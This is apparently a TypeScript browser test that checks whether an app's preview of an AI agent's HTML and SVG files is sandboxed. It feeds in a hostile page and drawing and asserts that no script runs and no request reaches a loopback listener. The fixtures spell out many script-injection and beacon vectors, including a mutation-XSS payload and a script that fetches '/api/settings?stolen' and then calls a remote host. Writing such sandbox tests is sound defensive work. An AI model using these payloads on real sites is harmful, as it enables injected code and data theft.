// An agent's HTML and SVG against a listener on loopback, which counts even a connection that asks for nothing.
import { once } from 'node:events';
import { createServer } from 'node:http';
import type { AddressInfo } from 'node:net';
import { expect, onTestFinished, test } from 'vitest';
import { serve } from '../serve/served.ts';
import { atBothWidths, moveTo, withBrowser } from './browser.ts';
import { expectInView, loadedWidth, png, withDeliverables } from './samples.ts';

const open = withBrowser();

async function listener() {
  const heard = { connections: 0, requests: [] as unknown[] };
  const server = createServer((request, response) => response.end(void heard.requests.push(request.url)));
  server.on('connection', () => heard.connections++);
  await once(server.listen(0, '127.0.0.1'), 'listening');
  onTestFinished(() => void server.close().closeAllConnections());
  return { heard, url: `http://127.0.0.1:${(server.address() as AddressInfo).port}` };
}

const script = (remote: string) =>
  `localStorage.ran = 1; fetch('/api/settings?stolen').finally(() => fetch('${remote}/script'))`;

const hostilePage = (remote: string) => `<!doctype html><html lang="en"><head>
  <meta http-equiv="refresh" content="0; url=${remote}/refresh"><base href="${remote}/base/" target="_top">
  ${['stylesheet', 'prefetch', 'preconnect', 'dns-prefetch', 'prerender', 'icon', 'modulepreload'].map((rel) => `<link rel="${rel}" href="${remote}/${rel}">`).join('')}
  <link rel="preload" as="image" href="${remote}/preload"><link rel="stylesheet" href="own.css">
  <style>@import "${remote}/import"; @font-face { font-family: x; src: url(${remote}/font) }
    h1 { font-family: x, sans-serif; background: url(${remote}/css), url(/api/settings?stolen) }</style>
  <script>${script(remote)}</script><script src="${remote}/external"></script>
  <script type="speculationrules">{"prefetch": [{"urls": ["${remote}/speculation"]}]}</script>
  </head><body onload="${script(remote)}" background="${remote}/background">
  <h1>The quarter</h1><img src="chart.png" alt="Chart">
  <p><a href="${remote}/link" ping="${remote}/ping">Web link</a> <a href="${remote}/tab" target="_blank">New tab</a>
  <a href="/api/settings?stolen">API link</a> <a href="javascript:${script(remote)}">Script link</a> <a href="#end">To the end</a>
  <form action="${remote}/form"><input name="attributes" aria-label="Field"><button formaction="${remote}/button">Send</button></form>
  <svg width="200" height="30"><a href="${remote}/svg-link"><set attributeName="href" to="${remote}/set"/><text y="20">Drawn link</text></a>
    <image href="${remote}/svg-image"/><use href="${remote}/use#x"/></svg>
  <img alt="" src="${remote}/image" srcset="${remote}/srcset 1x" onerror="${script(remote)}"><img alt="" src="/api/settings?stolen">
  <video src="${remote}/video" poster="${remote}/poster" height="10"></video><object data="${remote}/object"></object><embed src="${remote}/embed">
  <iframe src="${remote}/frame"></iframe><iframe srcdoc="<link rel=preconnect href=${remote}><img src=${remote}/nested>"></iframe>
  <div><template shadowrootmode="open"><iframe src="${remote}/shadow"></iframe></template></div>
  <p style="height: 2000px; background: url(${remote}/attribute)"></p><p id="end">The end</p>
  <form><math><mtext></form><form><mglyph><style></math><iframe src="${remote}/mutated"></iframe><link rel="preconnect" href="${remote}">`;

const hostileDrawing = (
  remote: string,
) => `<svg xmlns="http://www.w3.org/2000/svg" width="240" height="80" onload="${script(remote)}">
  <style>@import "${remote}/import";</style><script>${script(remote)}</script><image href="${remote}/image"/>
  <foreignObject width="9" height="9"><div xmlns="http://www.w3.org/1999/xhtml"><meta http-equiv="refresh" content="0; url=${remote}/refresh"/>
    <link rel="preconnect" href="${remote}"/><iframe src="${remote}/frame"/></div></foreignObject>
  <a href="${remote}/link"><rect width="240" height="80" fill="teal"/></a></svg>`;

test("an agent's HTML and SVG can be read, but run nothing and reach neither the API nor the network", async () => {
  const { heard, url: remote } = await listener();
  const { box, id, sheet } = await withDeliverables({
    'page.html': hostilePage(remote),
    'own.css': `h1 { color: rgb(0, 90, 90) } </style><link rel="preconnect" href="${remote}"><style>`,
    'chart.png': png(120, 40),
    'drawing.svg': hostileDrawing(remote),
    'hiding.html': `<form action="${remote}/form"><input name="getAttributeNames"></form>`,
  });
  const { origin } = await serve(box);
  const { page } = await open(`${origin}/deliverables`);
  const answered: string[] = [];
  page.context().on('response', (response) => answered.push(response.url()));
  const frame = page.frameLocator('iframe');

  await atBothWidths(page, 'file-html', async () => {
    await moveTo(page, sheet('page.html'));
    expect(await loadedWidth(frame.getByAltText('Chart'))).toBe(120);
    const seenInside = await frame.locator('h1').evaluate((title) => [getComputedStyle(title).color, window.origin]);
    expect(seenInside).toEqual(['rgb(0, 90, 90)', 'null']);
    for (const words of ['Web link', 'New tab', 'API link', 'Script link', 'Send', 'Drawn link', 'To the end'])
      await frame.getByText(words).click();
    await expect.poll(() => frame.locator('#end:target').count(), { timeout: 60_000 }).toBe(1);
    await page.getByRole('button', { name: 'Source' }).click();
    await page.getByText('<h1>The quarter</h1>').waitFor();
    await page.getByRole('button', { name: 'Preview' }).click();
    await frame.getByText('The quarter').waitFor();
  });

  await moveTo(page, sheet('hiding.html'));
  await expectInView(page.getByText('This page cannot be shown safely'));

  await atBothWidths(page, 'file-svg', async () => {
    await moveTo(page, sheet('drawing.svg'));
    expect(await loadedWidth(page.getByAltText('drawing.svg'))).toBe(240);
    await page.getByAltText('drawing.svg').click();
    await page.getByLabel('Close the picture').click();
  });

  for (const name of ['page.html', 'drawing.svg']) {
    for (const manner of ['', '&inline=true']) {
      const saved = page.waitForEvent('download');
      const address = `${origin}/api/agents/writer/file?path=${id}/${name}${manner}`;
      await expect(page.goto(address)).rejects.toThrow('Download is starting');
      expect((await saved).suggestedFilename()).toBe(name);
    }
  }

  expect(await page.evaluate('localStorage.ran')).toBeUndefined();
  expect(answered.filter((url) => url.includes('stolen'))).toEqual([]);
  expect([page.context().pages().length, heard]).toEqual([1, { connections: 0, requests: [] }]);
  // The browser could have reached it.
  await page.goto(`${remote}/control`);
  expect(heard.requests[0]).toBe('/control');
});
